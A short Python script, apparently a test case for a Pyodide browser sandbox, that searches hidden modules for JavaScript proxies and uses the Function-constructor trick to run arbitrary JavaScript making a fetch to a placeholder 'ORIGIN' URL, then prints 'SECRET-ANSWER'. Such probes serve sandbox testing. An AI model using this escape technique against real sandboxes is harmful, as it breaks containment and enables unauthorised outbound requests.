"""Digs up Pyodide's own proxy of a JavaScript object, and tries to get further from there."""

import sys

input()
for module in vars(sys.modules["browser"])["hidden"]:
    finder = getattr(module, "jsfinder", None)
    for proxy in finder.jsproxies.values() if finder else []:
        proxy.runPython.constructor("fetch('ORIGIN/way/fetch')")()
print("SECRET-ANSWER")
